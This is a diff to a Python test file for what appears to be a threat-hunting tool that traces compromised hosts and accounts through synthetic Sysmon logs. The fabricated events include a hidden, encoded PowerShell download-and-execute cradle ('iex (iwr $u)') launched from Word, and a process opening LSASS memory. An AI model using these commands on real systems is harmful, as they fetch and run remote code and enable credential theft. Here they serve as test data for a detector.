@@ -16,6 +16,7 @@ from outwood import InputError, hunt, learn
 from outwood.common.units import HOUR, MINUTE
 from outwood.demo.fleet import CMD, EXPLORER, LSASS, POWERSHELL, SERVICES, WORD, Fleet, encoded
 from outwood.demo.traffic import START
+from outwood.findings.pseudonyms import Mask
 
 FIRST, SECOND, ADMIN, SCANNED, REFUSING = (f"10.0.1.{n}" for n in range(10, 15))
 DATABASE, QUIET = "10.0.0.30", "10.0.0.31"
@@ -137,6 +138,13 @@ def test_a_hash_leads_to_every_machine_that_ran_it(logs):
     assert hunt(logs / "sysmon.json", lead=HASH.upper()).scope.hosts == ["pc10", "pc15"]
 
 
+def test_a_stand_in_is_a_lead_and_the_period_bounds_the_scope(logs):
+    options = {"pseudonymize": "key", "until": "2025-03-10T12:00"}
+    scope = hunt(logs / "sysmon.json", lead=Mask(b"key").peer("pc10"), **options).scope
+    assert scope.hosts == [Mask(b"key").peer("pc10")]
+    assert len(scope.indicators) == 1
+
+
 def test_an_innocent_administrators_machine_leads_nowhere(logs):
     scope = hunt(logs, config=SETTINGS, lead=ADMIN).scope
     assert (scope.hosts, scope.users, scope.indicators, scope.links) == ([ADMIN], [], [], [])
@@ -202,6 +210,10 @@ def test_an_exposed_account_that_then_misbehaves_leads_on_and_one_that_does_not_
     network.write(tmp_path)
     shell = fleet.running("files", EXPLORER, 12.1 * HOUR, "CORP\\ann").start("C:\\Tools\\m.exe")
     shell.log(10, TargetImage=LSASS, GrantedAccess="0x1010")
+    # The other account has a finding too, but at its owner's desk, to which nobody came.
+    own = fleet.running("pc11", WORD, 11.5 * HOUR, "CORP\\bob")
+    own.log(3, Initiated="true", Protocol="tcp", SourceIp=SECOND, DestinationIp=FILE_SERVER, DestinationPort=445)
+    own.start(POWERSHELL, f"-w hidden -enc {encoded('iex (iwr $u)')}")
     fleet.write(tmp_path / "sysmon.json")
     sessions = [(hour, "ann", FIRST, "files", "rdp") for hour in (3, 6, 9, 12, 15)]
     sessions += [(hour, user, source, DATABASE, "ssh") for hour in (8, 10) for user, source in OWNERS.items()]
@@ -212,6 +224,7 @@ def test_an_exposed_account_that_then_misbehaves_leads_on_and_one_that_does_not_
         scope = hunt(tmp_path, config=SETTINGS, lead=lead).scope
         assert (set(scope.hosts), scope.users) == ({DATABASE, "files", FIRST}, ["ann"]), lead
         assert [each.user for each in scope.exposed] == ["bob"]
+        assert "bob" in [each.target for each in scope.uncertain]
 
 
 def test_a_baseline_tells_a_habit_from_a_move(tmp_path):
